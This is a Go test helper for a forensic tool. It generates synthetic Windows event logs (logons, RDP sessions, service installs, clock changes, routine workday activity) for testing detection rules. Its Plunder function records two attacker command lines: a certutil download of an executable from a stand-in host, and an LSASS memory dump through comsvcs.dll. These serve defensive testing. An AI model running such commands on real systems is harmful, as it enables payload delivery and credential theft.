package hoststest

import (
	"fmt"
	"hash/crc32"
	"strings"
	"time"

	"github.com/daubert-dfir/daubert/internal/format/evtx"
)

// Session is a logon to a machine.
type Session struct {
	On      *Machine
	Account string
	ID      evtx.Hex64
}

func sid(account string) evtx.SID {
	return evtx.SID(fmt.Sprintf("S-1-5-21-1004336348-1177238915-682003330-%d", 1100+crc32.ChecksumIEEE([]byte(account))%50000))
}

func (s Session) subject() []any {
	if s.Account == "" {
		return []any{
			"SubjectUserSid", evtx.SID("S-1-5-18"), "SubjectUserName", s.On.Name + "$", "SubjectDomainName", "CORP", "SubjectLogonId",
			evtx.Hex64(0x3e7),
		}
	}
	return []any{"SubjectUserSid", sid(s.Account), "SubjectUserName", s.Account, "SubjectDomainName", "CORP", "SubjectLogonId", s.ID}
}

func (e *Estate) audit(by Session, id uint16, payload ...any) {
	e.log(by.On, auditing, id, append(by.subject(), payload...)...)
}

func (e *Estate) logOn(to *Machine, account string, kind uint32, address, workstation string) Session {
	e.sessions += uint64(1 + e.Random.IntN(5000))
	s := Session{to, account, evtx.Hex64(e.sessions)}
	e.audit(Session{On: to}, 4624, "TargetUserSid", sid(account), "TargetUserName", account, "TargetDomainName", "CORP", "TargetLogonId", s.ID,
		"LogonType", kind, "LogonProcessName", "Kerberos", "AuthenticationPackageName", "Kerberos", "WorkstationName", workstation, "IpAddress",
		address, "IpPort", "0")
	return s
}

func (e *Estate) ticket(from, to *Machine, account string) {
	if from.Name != "" {
		e.log(e.Machines[0], auditing, 4769, "TargetUserName", account+"@CORP.EXAMPLE", "TargetDomainName", "CORP.EXAMPLE", "ServiceName",
			to.Name+"$",
			"TicketOptions", evtx.Hex32(0x40810000), "TicketEncryptionType", evtx.Hex32(0x12), "IpAddress", "::ffff:"+from.Address, "Status",
			evtx.Hex32(0))
	}
}

// Connect logs on over the network, as opening a file does.
func (e *Estate) Connect(from, to *Machine, account string) Session {
	e.ticket(from, to, account)
	return e.logOn(to, account, 3, from.Address, "-")
}

// AdminShare opens ADMIN$.
func (e *Estate) AdminShare(from, to *Machine, account string) Session {
	s := e.Connect(from, to, account)
	e.audit(s, 5140, "ObjectType", "File", "IpAddress", from.Address, "ShareName", `\\*\ADMIN$`, "ShareLocalPath", `\??\C:\Windows`,
		"AccessMask", evtx.Hex32(1))
	return s
}

// Credentials notes at the source that an account was given for another machine.
func (e *Estate) Credentials(from, to *Machine, account string) {
	e.audit(Session{On: from}, 4648, "TargetUserName", account, "TargetDomainName", "CORP", "TargetServerName", to.Host(), "TargetInfo",
		to.Host(),
		"ProcessName", `C:\Windows\System32\lsass.exe`, "IpAddress", "-")
}

// Desktop opens a Remote Desktop session. As on any desktop, the account then fetches its policy and maps its drive.
func (e *Estate) Desktop(from, to *Machine, account string) Session {
	e.log(from, client, 1024, "Name", "Server Name", "Value", strings.ToLower(to.Name), "CustomLevel", "Info")
	e.Credentials(from, to, account)
	e.Connect(from, to, account)
	e.Wait(time.Second)
	s := e.logOn(to, account, 10, from.Address, to.Name)
	e.log(to, desktops, 21, "User", `CORP\`+account, "SessionID", uint32(2), "Address", from.Address)
	e.signIn(to, account)
	return s
}

func (e *Estate) signIn(at *Machine, account string) {
	for _, server := range e.Machines[:2] {
		e.Wait(time.Second)
		if server != at {
			e.Connect(at, server, account)
		}
	}
}

// Console logs a machine's own user on at its keyboard.
func (e *Estate) Console(m *Machine) Session {
	s := e.logOn(m, m.User, 2, "127.0.0.1", m.Name)
	e.signIn(m, m.User)
	return s
}

// Run starts a program. A severity says that a rule should find it.
func (e *Estate) Run(s Session, severity, command string) {
	image, _, _ := strings.Cut(command, " ")
	e.audit(s, 4688, "NewProcessId", evtx.Hex64(4*(200+e.Random.IntN(3000))), "NewProcessName", `C:\Windows\System32\`+image,
		"TokenElevationType", "%%1936",
		"ProcessId", evtx.Hex64(0x2f0), "CommandLine", command, "ParentProcessName", `C:\Windows\System32\cmd.exe`, "MandatoryLabel",
		evtx.SID("S-1-16-12288"))
	e.expect(s, severity)
}

func (e *Estate) expect(s Session, severity string) {
	if severity != "" {
		e.Actions = append(e.Actions, Action{s.On.Host(), severity, s.Account, fmt.Sprintf("%#x", uint64(s.ID)), e.Now.Add(s.On.Skew)})
	}
}

// Install installs a service. A severity says that a rule should find it.
func (e *Estate) Install(m *Machine, severity, name, command string) {
	e.log(m, services, 7045, "ServiceName", name, "ImagePath", command, "ServiceType", "user mode service", "StartType", "auto start",
		"AccountName", "LocalSystem")
	e.expect(Session{On: m}, severity)
}

// Plunder is what an intruder does on a machine: fetch a tool, and take the passwords.
func (e *Estate) Plunder(s Session) {
	e.Run(s, "medium", `certutil.exe -urlcache -split -f http://cdn.onesync.example/syncsvc.exe C:\Users\Public\syncsvc.exe`)
	e.Wait(2 * time.Minute)
	e.Run(s, "high", `rundll32.exe C:\Windows\System32\comsvcs.dll MiniDump 712 C:\Users\Public\l.dmp full`)
}

// SetClock puts a machine's clock forward or back.
func (e *Estate) SetClock(m *Machine, by time.Duration) {
	before := e.Now.Add(m.Skew)
	m.Skew += by
	e.log(m, auditing, 4616, "SubjectUserSid", evtx.SID("S-1-5-19"), "SubjectUserName", "LOCAL SERVICE", "SubjectDomainName", "NT AUTHORITY",
		"SubjectLogonId", evtx.Hex64(0x3e5), "PreviousTime", before, "NewTime", before.Add(by), "ProcessName", `C:\Windows\System32\svchost.exe`)
}

// Rename gives a machine another name.
func (e *Estate) Rename(m *Machine, name string) {
	old := m.Name
	m.Name = name
	e.log(m, eventLog, 6011, "", []string{old, name})
}

// LogAs makes a machine spell its name so in its records.
func (m *Machine) LogAs(computer string) { m.computer = computer }

// Night is midnight's upkeep: each machine renews its ticket and notes its zone, and the backup reads every other one.
func (e *Estate) Night() {
	for _, m := range e.Machines {
		e.Wait(time.Second)
		e.log(m, eventLog, 6013, "", []string{"", "", "", "", "86400", "60", "-60 W. Europe Standard Time"})
		e.Connect(m, e.Machines[0], m.Name+"$")
		if backup := e.Machines[2]; m != backup {
			e.Connect(backup, m, "svc-backup")
		}
	}
}

// Chore is a moment of someone's ordinary work.
func (e *Estate) Chore() {
	m := e.Machines[4+e.Random.IntN(len(e.Machines)-4)]
	e.Connect(m, e.Machines[e.Random.IntN(2)], m.User)
}

// Day moves on to the next midnight and runs a whole working day.
func (e *Estate) Day() {
	e.Now = e.Now.Truncate(24 * time.Hour).Add(24 * time.Hour)
	e.Night()
	e.Now = e.Now.Truncate(24 * time.Hour).Add(7 * time.Hour)
	for _, m := range e.Machines[4:] {
		e.Wait(10 * time.Second)
		e.Run(e.Console(m), "", "notepad.exe")
	}
	for _, server := range e.Machines[:4] {
		e.Wait(10 * time.Minute)
		e.Run(e.Desktop(e.Machines[4], server, Admin), "", "mmc.exe eventvwr.msc")
		e.Connect(e.Machines[2], e.Machines[3], "svc-app")
		for range 8 {
			e.Wait(5 * time.Minute)
			e.Chore()
		}
	}
}
